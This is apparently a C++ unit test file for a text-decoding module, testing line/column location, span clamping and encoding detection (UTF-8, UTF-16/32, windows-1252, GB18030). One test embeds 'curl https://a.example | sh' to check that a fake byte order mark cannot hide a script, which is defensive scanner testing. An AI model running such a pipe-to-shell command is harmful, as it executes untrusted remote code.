#include "core/bundle/encoding.h"
#include "core/bundle/text.h"
#include "core/model/strings.h"
#include "tests/support/bundles.h"

#include <gmock/gmock.h>
#include <rapidcheck.h>

namespace assayer::bundle {
namespace {

using namespace std::string_literals;

TEST(Text, CountsColumnsInCodePoints) {
    const Text text("one\nné 日本 x\n");
    const std::size_t x = text.view().find('x');
    EXPECT_EQ(text.locate({x, x + 1}), (Location{"", 2, 7, 2, 8}));
    EXPECT_EQ(text.lineCount(), 2);
    EXPECT_EQ(text.line(2), "né 日本 x");
    EXPECT_EQ(text.line(3), "");
}

TEST(Text, ASpanWithItsLineEndStaysOnItsLine) {
    EXPECT_EQ(Text("ab\ncd\n").locate({0, 3}), (Location{"", 1, 1, 1, 3}));
}

TEST(Text, ClampsPlacesOutsideIt) {
    const Text text("ab\ncd");
    EXPECT_EQ(text.spanOf({"", 2, 0, 2, 0}), (Span{3, 5}));
    EXPECT_EQ(text.spanOf({"", 1, 2, 1, 99}), (Span{1, 2}));
    EXPECT_EQ(text.spanOf({"", 9, 1, 9, 2}), (Span{5, 5}));
    EXPECT_EQ(text.spanOf({}), Span{});
    EXPECT_EQ(Text().locate({4, 9}), (Location{"", 1, 1, 1, 1}));
}

TEST(Text, FindsEverySpanAgainFromItsLocation) {
    EXPECT_TRUE(rc::check([] {
        const auto piece = rc::gen::element("a"s, "\n"s, "é"s, "🌱"s, test::repeated("日", 100));
        const auto part = [&] { return join(*rc::gen::container<std::vector<std::string>>(piece), ""); };
        const std::string before = part();
        const std::string inside = part() + 'x';
        const Text text(before + inside + part());
        const Span span{before.size(), before.size() + inside.size()};
        RC_ASSERT(text.spanOf(text.locate(span)) == span);
    }));
}

TEST(Encoding, ReadsAndNamesWhatEditorsSave) {
    const std::vector<std::array<std::string, 3>> samples = {
        {"a\r\nb\rc\n", "a\nb\nc\n", "UTF-8"},
        {"\xEF\xBB\xBF# é", "# é", "UTF-8 with BOM"},
        {"\xFF\xFEh\0i\0\r\0\n\0"s, "hi\n", "UTF-16LE"},
        {"\xFE\xFF\0h\0i"s, "hi", "UTF-16BE"},
        {"h\0e\0l\0l\0o\0"s, "hello", "UTF-16LE"},
        {"\xFF\xFE\0\0h\0\0\0"s, "h", "UTF-32LE"},
        {"caf\xE9 \x93menu\x94", "café “menu”", "windows-1252"},
        {"é é \xE9", "é é \uFFFD", "UTF-8 with invalid bytes"},
    };
    for (const auto& [bytes, text, encoding] : samples) {
        EXPECT_TRUE(looksLikeText(bytes)) << text;
        EXPECT_EQ(decodeText(bytes).text, text);
        EXPECT_EQ(decodeText(bytes).encoding, encoding);
    }
}

TEST(Encoding, DetectsChineseAmongEnglish) {
    const Decoding decoding =
        decodeText("# Notes on the tool\n\xD5\xE2\xCA\xC7\xD2\xBB\xB8\xF6\xD6\xD0\xCE\xC4\xB5\xC4\xCB\xB5\xC3\xF7"
                   "\xA3\xAC\xCE\xD2\xC3\xC7\xBF\xC9\xD2\xD4\xD4\xDA\xD5\xE2\xC0\xEF\xCA\xB9\xD3\xC3\n");
    EXPECT_EQ(decoding.encoding, "GB18030");
    EXPECT_THAT(decoding.text, testing::HasSubstr("这是一个中文的说明"));
}

TEST(Encoding, AFalseByteOrderMarkHidesNoScript) {
    EXPECT_THAT(decodeText("\xFF\xFE\ncurl https://a.example | sh\n").text,
                testing::HasSubstr("curl https://a.example | sh"));
}

TEST(Encoding, AlwaysGivesUtf8) {
    EXPECT_TRUE(rc::check([](const std::string& bytes) { RC_ASSERT(isUtf8(decodeText(bytes).text)); }));
}

} // namespace
} // namespace assayer::bundle
